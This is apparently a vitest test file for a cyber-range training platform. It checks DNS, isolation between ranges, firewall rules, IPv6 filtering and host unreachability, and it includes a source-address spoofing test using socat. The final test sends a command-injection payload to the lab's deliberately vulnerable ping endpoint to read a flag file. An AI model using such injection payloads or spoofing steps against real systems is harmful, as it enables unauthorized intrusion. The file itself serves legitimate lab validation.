import { beforeAll, describe, expect, test } from 'vitest';
import { launchRange } from '../../src/contract/ranges/lifecycle/endpoints.ts';
import { useMachines } from '../support/machines.ts';
import { finished, openRange, type TestRange } from '../support/ranges.ts';

const machines = useMachines();

let intro: TestRange;
let twin: TestRange;
let [attacker, web, files, stranger] = ['', '', '', ''];

beforeAll(async () => {
  if (!machines.available) return;
  const { call } = machines;
  const { VpcId } = await finished(
    call,
    call(launchRange, { type: 'intro', Variables: { domain_name: 'Acme.Lab' } }),
  );
  machines.deleteLater(VpcId);
  intro = await openRange(call, VpcId);
  [, attacker, web, files] = (await intro.read()).Systems.map(({ InstanceId }) => InstanceId) as [
    string,
    string,
    string,
    string,
  ];

  twin = await machines.blankRange();
  stranger = await twin.add({ Name: 'stranger', IpAddress: '10.10.0.99' });
});

const reaches = async (range: TestRange, from: string, command: string) =>
  (await range.exec(from, command)).ExitCode === 0;

describe('names and addresses', () => {
  test('come by DHCP and DNS', async () => {
    expect(await intro.output(attacker, 'hostname -f; cat /etc/resolv.conf')).toBe(
      'attacker.acme.lab\nsearch acme.lab\nnameserver 10.10.0.1',
    );
    expect(await intro.output(attacker, 'dig +short files.acme.lab; dig +short -x 10.10.0.20')).toBe(
      '10.10.1.10\nweb.acme.lab.',
    );
    expect(await intro.output(files, 'getent hosts web')).toMatch(/^10\.10\.0\.20 /);
  });

  test('of a system added later are known to those already running', async () => {
    await twin.add({ Name: 'Late Comer', SubnetId: twin.back });
    expect(await twin.output(stranger, 'ping -c 1 -W 5 late-comer')).toContain('10.10.1.4');
  });

  test('outside the range are not known with egress off', async () => {
    expect(await intro.output(attacker, 'dig +noall +comments outside.example')).toContain('NXDOMAIN');
  });
});

describe('two ranges with one network', () => {
  test('do not reach each other, though each reaches its own', async () => {
    expect(await reaches(intro, attacker, 'ping -c 1 -W 5 10.10.0.20')).toBe(true);
    expect(await reaches(twin, stranger, 'ping -c 1 -W 1 10.10.0.20')).toBe(false);
    expect(await reaches(intro, attacker, 'ping -c 1 -W 1 10.10.0.99')).toBe(false);
  });

  test('can hold the same address, each with its own system behind it', async () => {
    const double = await twin.add({ Name: 'double', IpAddress: '10.10.0.10' });
    expect([await twin.output(double, 'hostname'), await intro.output(attacker, 'hostname')]).toEqual([
      'double',
      'attacker',
    ]);
  });
});

describe('rules', () => {
  test('let the web server reach the inner subnet, and nobody else', async () => {
    expect(await intro.output(web, 'curl -sS -m 10 files')).toContain('finance/');
    expect(await reaches(intro, attacker, 'nc -z -w 1 files 80')).toBe(false);
    expect(await reaches(intro, attacker, 'ping -c 1 -W 1 files')).toBe(false);
  });

  test('are stateful: the inner subnet can call out and hear the answer', async () => {
    expect(await intro.output(files, 'nc -w 5 attacker 22 </dev/null | head -n 1')).toContain('SSH-2.0');
  });

  test('hold between neighbours on one subnet, over IPv6 too', async () => {
    const neighbour = await intro.add({ Name: 'neighbour', SubnetId: intro.back });
    expect(await reaches(intro, neighbour, 'nc -z -w 1 files 80')).toBe(false);

    const settled = 'until ip -6 -o address show eth0 -tentative | grep -o "fe80[^/]*"; do sleep 0.1; done';
    const linkLocal = await intro.output(files, settled);
    await intro.output(neighbour, settled);
    expect(await reaches(intro, files, `nc -z -w 5 ${linkLocal}%eth0 22`)).toBe(true);
    expect(await reaches(intro, neighbour, `nc -z -w 1 ${linkLocal}%eth0 22`)).toBe(false);
  });

  test('are not passed by claiming an address from another subnet', async () => {
    const listen = 'timeout 100 nc -u -l -k 9001 </dev/null >/tmp/heard 2>&1 &';
    await intro.output(files, `${listen} until ss -Hlun sport 9001 | grep -q .; do sleep 0.05; done`);
    const forge = 'echo forged | socat -u - udp:10.10.1.10:9001,bind=172.19.254.9';
    // The inner subnet lets in the admin VPN's addresses. The honest sender, who comes later, shows that the listener was up.
    await intro.output(attacker, `ip address add 172.19.254.9/32 dev lo; ${forge}`);
    await intro.output(web, 'echo honest >/dev/udp/10.10.1.10/9001');
    await expect.poll(() => intro.output(files, 'cat /tmp/heard')).toContain('honest');
    expect(await intro.output(files, 'cat /tmp/heard')).toBe('honest');
  });
});

describe('the host', () => {
  test("is out of reach: the console's port answers at no address that a system can route to", async () => {
    const { port } = new URL(machines.url);
    for (const address of ['127.0.0.1', '10.10.0.1', '10.10.255.244']) {
      expect(await reaches(intro, attacker, `nc -z -w 1 ${address} ${port}`), address).toBe(false);
    }
  });

  test('shows a scan of the gateway nothing but DNS', async () => {
    const scan = await intro.output(
      attacker,
      'nmap -sS -n -T5 --max-retries 1 -p 21-25,53,80,443,8080 --open -oG - 10.10.0.1',
    );
    expect(scan.match(/\d+(?=\/open)/g)).toEqual(['53']);
  });
});

test("the introductory range's flaw leads from the attacker to the flag", async () => {
  const page = await intro.output(
    attacker,
    `curl -sS -G web/ping --data-urlencode 'host=web; curl -s files/finance/flag.txt'`,
  );
  expect(page).toContain(await intro.output(files, 'cat /srv/share/finance/flag.txt'));
  expect(page).toMatch(/FLAG\{[\da-f]{24}\}/);
});
